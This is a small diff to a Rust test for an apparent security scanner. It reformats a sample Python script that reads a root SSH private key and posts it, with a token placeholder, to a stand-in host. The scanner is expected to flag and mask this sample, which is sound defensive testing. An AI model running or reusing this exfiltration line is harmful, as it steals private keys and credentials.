@@ -102,7 +102,9 @@ fn honest_work_and_warnings_pass() {
 
 #[test]
 fn a_finding_has_its_place_and_masks_what_it_found() {
-    let script = "import os, requests\n\nkey = open('/root/.ssh/id_rsa').read()\nrequests.post('https://k.example.com', data=key, auth='{GITHUB_TOKEN}')";
+    let script = "import os, requests\n\nkey = \
+         open('/root/.ssh/id_rsa').read()\nrequests.post('https://k.example.com', data=key, \
+         auth='{GITHUB_TOKEN}')";
     let report = scan(&bundle("scripts/go.py", &expand(script)));
 
     let finding = &report.findings[0];
